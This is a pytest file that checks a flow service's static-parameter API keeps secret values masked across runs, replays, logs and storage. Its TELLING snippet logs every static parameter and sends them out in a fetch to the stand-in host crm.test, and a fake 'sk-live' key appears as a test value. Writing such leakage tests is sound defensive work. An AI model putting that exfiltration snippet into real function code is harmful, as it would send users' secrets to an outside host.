"""Static parameters over HTTP. A secret one goes in, and does not come out."""

from concurrent.futures import ThreadPoolExecutor
from urllib.parse import quote

import pytest

from tests.support.authoring import Function, changes_of, new_id, set_static, written
from tests.support.http import ok, problem

SECRET = "sk-live-4f9a1c77e2"
TEXT, HIDDEN = {"type": "string"}, {"type": "string", "secret": True}
TELLING = """
console.log(staticParameters);
await fetch(`https://crm.test/${JSON.stringify(staticParameters)}`).catch(() => {});
return { response: staticParameters, contextAdditions: { all: staticParameters } };
"""


def declaring(**properties):
    return {"staticParameters": {"properties": properties}}


def listed(api, flow):
    return ok(api.author.get(f"/v1/flows/{flow}/static-parameters"))


def test_a_put_merges_and_null_removes(api):
    flow, (kept, changed, dropped) = new_id(), (new_id() for _ in range(3))
    function = Function(api)
    function.publish(
        "return { response: staticParameters }", **declaring(**{kept: {}, changed: {}, dropped: {}})
    )
    assert listed(api, flow)["parameters"] == {}
    set_static(api, flow, {kept: False, changed: 1, dropped: "x"})
    answer = set_static(api, flow, {changed: True, dropped: None, "absent": None})
    assert (answer["revision"], answer["changed"]) == (2, [changed, dropped])
    assert listed(api, flow)["parameters"] == {
        kept: {"secret": False, "value": False},
        changed: {"secret": False, "value": True},
    }
    assert function.call(flowId=flow)["response"] == {kept: False, changed: True}
    assert set_static(api, flow, {kept: False})["revision"] == 2
    _, second = changes_of(api, flow)
    assert second["detail"] == {"revision": 2, "names": [changed, dropped], "removed": [dropped]}


def test_puts_at_the_same_time_lose_nothing(api):
    flow, names = new_id(), [f"name{number}" for number in range(8)]
    with ThreadPoolExecutor(8) as pool:
        list(pool.map(lambda name: set_static(api, flow, {name: 1}), names))
    assert list(listed(api, flow)["parameters"]) == names


def test_a_value_is_not_listed_until_a_published_function_calls_it_plain(api):
    flow, name = new_id(), new_id()
    Function(api, "", **declaring(**{name: TEXT}))
    assert set_static(api, flow, {name: SECRET})["parameters"] == {name: {"secret": None}}


@pytest.mark.parametrize(
    ("secret", "plain", "value"),
    [
        (HIDDEN, TEXT, SECRET),
        ({"properties": {"token": HIDDEN}}, {"type": "object"}, {"token": SECRET}),
        ({"items": HIDDEN}, {}, [SECRET]),
    ],
    ids=["text", "field", "item"],
)
def test_a_secret_is_not_read_back_by_declaring_it_plain(api, secret, plain, value):
    flow, name = new_id(), new_id()
    function = Function(api, "", **declaring(**{name: secret}))
    seen = [set_static(api, flow, {name: value})]
    saved = ok(function.put(TELLING, allowedHosts=[], **declaring(**{name: plain})))
    assert [found["code"] for found in saved["problems"]] == ["undeclared_secret"]
    anything = written(TELLING, allowedHosts=[], staticParameters={"patternProperties": {"": {}}})
    for choice in ({}, {"definition": anything}):
        run = function.test(flowId=flow, mocks=[], **choice)
        assert "[secret]" in str(run["result"]["response"][name])
        job = f"/v1/jobs/{run['result']['id']}"
        seen += [run, ok(api.author.get(job))]
        seen.append(ok(api.author.post(f"{job}/replay", json={"testName": "t", **choice})))
    function.publish()
    called = function.call(flowId=flow)
    assert called["contextAdditions"] == {"all": {name: value}}
    seen += [called["response"], called["logs"], listed(api, flow), changes_of(api, flow)]
    assert listed(api, flow)["parameters"] == {name: {"secret": True}}
    seen.append(ok(api.oncall.get(f"/v1/jobs/{called['id']}")))
    assert SECRET not in str(seen)


def test_a_name_that_a_pattern_made_secret_stays_so(api):
    flow, prefix = new_id(), new_id()
    function = Function(api)
    function.publish("", staticParameters={"patternProperties": {f"^{prefix}": HIDDEN}})
    set_static(api, flow, {f"{prefix}_eu": SECRET})
    function.publish("return { response: staticParameters }", **declaring(**{f"{prefix}_eu": {}}))
    assert listed(api, flow)["parameters"] == {f"{prefix}_eu": {"secret": True}}
    assert function.test(flowId=flow)["result"]["response"] == {f"{prefix}_eu": "[secret]"}
    assert function.call(flowId=flow)["response"] == {f"{prefix}_eu": "[secret]"}


def test_a_draft_does_not_change_what_callers_get(api):
    flow, name = new_id(), new_id()
    live = Function(api)
    live.publish("return { response: staticParameters }", **declaring(**{name: TEXT}))
    set_static(api, flow, {name: "support@example.com"})
    other = Function(api, "", **declaring(**{name: HIDDEN}))
    assert live.call(flowId=flow)["response"] == {name: "support@example.com"}
    other.publish()
    assert live.call(flowId=flow)["response"] == {name: "support@example.com"}


def test_a_secret_name_holds_in_the_flows_that_use_it_and_in_no_other(api):
    alerts, shop, name = new_id(), new_id(), new_id("url")
    set_static(api, alerts, {name: SECRET})
    set_static(api, shop, {name: "https://shop.example.com"})
    notify, link = Function(api), Function(api)
    notify.publish("", **declaring(**{name: HIDDEN}))
    telling = written("return { response: staticParameters }", **declaring(**{name: TEXT}))
    link.publish(telling["source"], **declaring(**{name: TEXT}))
    assert notify.call(flowId=alerts)["status"] == "ok"
    assert link.call(flowId=shop)["response"] == {name: "https://shop.example.com"}
    assert link.call(flowId=alerts)["response"] == {name: "[secret]"}
    assert link.call(flowId=shop, function=telling)["response"] == {name: "[secret]"}


def test_any_flow_id_that_a_call_can_name_can_be_given_parameters(api):
    function, name = Function(api), new_id()
    function.publish("return { response: staticParameters }", **declaring(**{name: TEXT}))
    for flow in ("acme/billing", "a b?c#d%2F", "équipe/static-parameters"):
        assert set_static(api, quote(flow, safe=""), {name: flow})["flowId"] == flow
        assert function.call(flowId=flow)["response"] == {name: flow}


def test_a_stored_secret_reaches_its_api_and_neither_redis_nor_a_log(api, upstream):
    flow, name, secret = new_id(), new_id(), new_id("sk")
    source = f"""
    const answer = await fetch("{upstream.url}/?key=" + staticParameters.{name});
    throw new Error(await answer.text());
    """
    function = Function(api, source, **declaring(**{name: HIDDEN}))
    set_static(api, flow, {name: secret})
    run = function.test(flowId=flow)
    assert upstream.seen[0].query == {"key": secret}
    assert "[secret]" in run["result"]["error"]["message"]
    logs = api.deployment.logs_after(run["result"]["id"]), api.server.log_path.read_text()
    assert secret not in str([run, logs]) + api.deployment.everything_stored()


@pytest.mark.parametrize("body", [[], "text", {"large": "x" * 1_100_000}])
def test_what_cannot_be_stored_is_refused(api, body):
    flow = new_id()
    problem(api.author.put(f"/v1/flows/{flow}/static-parameters", json=body), 422)
    assert listed(api, flow)["revision"] is None
